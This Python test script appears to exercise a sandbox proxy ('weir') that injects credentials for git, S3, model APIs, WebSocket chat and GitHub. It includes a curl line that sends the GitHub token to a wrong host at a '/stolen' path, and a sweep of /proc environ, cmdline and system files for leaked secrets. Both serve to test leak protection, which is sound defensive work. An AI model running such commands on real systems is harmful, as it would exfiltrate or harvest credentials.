"""A program that runs in the sandbox, uses every service of company.py with default clients, and prints the results."""

import hashlib
import json
import os
import subprocess
from pathlib import Path

import anthropic
import boto3
import openai
from websockets.sync.client import connect

MIB = 1 << 20


def sh(script):
    return subprocess.check_output(["sh", "-ec", script], text=True)


def git():
    """Clones and pushes. A hundred tips make git compress its fetch, and 50 MiB make it probe and then chunk its push."""
    sh("git clone -q https://github.com/repo.git")
    Path("repo/large").write_bytes(os.urandom(50 * MIB))
    Path("repo/model.bin").write_bytes(b"weights")
    return sh("""cd repo; git config user.name Agent; git config user.email agent@weir.test
        git config core.compression 0; git lfs install --local >&2; git lfs track '*.bin' >&2
        git checkout -qb agent; git add .; git commit -qm Large; git push -q origin agent >&2
        git rev-parse HEAD; git branch -r | wc -l""").split()


def s3():
    """Uploads a small, a large and a multipart object, and reads them back."""
    client, large = boto3.client("s3", region_name="eu-west-1"), os.urandom(20 * MIB)
    Path("large").write_bytes(large)
    client.put_object(Bucket="bucket", Key="a b//../c+%2Fé", Body=b"7 bytes")
    client.put_object(Bucket="bucket", Key="whole", Body=large)
    client.upload_file("large", "bucket", "parts")
    small, *others = (
        client.get_object(Bucket="bucket", Key=key)["Body"].read() for key in ("a b//../c+%2Fé", "whole", "parts")
    )
    return [small.decode(), len({hashlib.sha256(data).digest() for data in (large, *others)})]


def models():
    """Streams a completion from each model API, and acknowledges the first event before the second is sent."""

    def read(texts):
        first = next(texts)
        sh("curl -sf http://wiki.weir.test/first-event-read")
        return [first, *texts]

    request = {"model": "any", "messages": [{"role": "user", "content": "Hello"}], "stream": True}
    chunks = openai.OpenAI(base_url="https://inference.local/v1", api_key="unused").chat.completions.create(**request)
    output = read(chunk.choices[0].delta.content for chunk in chunks)
    client = anthropic.Anthropic(base_url="https://inference.local", api_key="unused")
    events = client.messages.create(max_tokens=9, **request)
    return output + read(event.delta.text for event in events if event.type == "content_block_delta")


def chat():
    """Logs in over a WebSocket. The client offers compression, and sends its token in two fragments."""
    with connect("wss://chat.weir.test:8443") as connection:
        message = json.dumps({"token": os.environ["CHAT_TOKEN"]})
        connection.send([message[:20], message[20:]])
        return connection.recv()


def echoes():
    """Returns responses in which the server has echoed the token, over both HTTP versions, plain and compressed."""
    forms = ['--http1.1 -H "Authorization: Bearer $GH_TOKEN"', '--http2 -u "x:$GH_TOKEN"']
    commands = [f"curl -sfi {form} https://api.github.com/{path}" for form in forms for path in ("plain", "gzip")]
    return [sh(command) for command in commands]


def conversation():
    """Posts a body with two providers' placeholders and one invented placeholder, and returns that body."""
    text = json.dumps([os.environ["GH_TOKEN"], os.environ["CHAT_TOKEN"], "openshell:resolve:env:v1_INVENTED"])
    Path("body").write_text(text)
    sh("gh api --input body markdown")
    return text


def mistakes():
    """Sends a placeholder to the wrong host and a malformed one to the right host, and returns weir's errors."""
    requests = ['-u "x:$GH_TOKEN" http://wiki.weir.test/stolen', '-H "X: ${GH_TOKEN}2" https://api.github.com/stolen']
    return [json.loads(sh(f"curl -s {request}"))["error"] for request in requests]


def search():
    """Searches for secrets in every variable, command line and readable file, except in the mounted software."""
    files = "find /etc /tmp /var/tmp /dev/shm /.weir $HOME . /proc/[0-9]*/environ /proc/[0-9]*/cmdline -xdev -type f"
    lines = f"{{ env; {files} -print0 2>/dev/null | xargs -0 grep -sahF canary; }}"
    return sorted(set(sh(f"set +e; export LC_ALL=C; {lines} | grep -aoE 'canary[0-9a-f]{{24}}'").split()))


if __name__ == "__main__":
    print(
        json.dumps({step.__name__: step() for step in (git, s3, models, chat, echoes, conversation, mistakes, search)})
    )
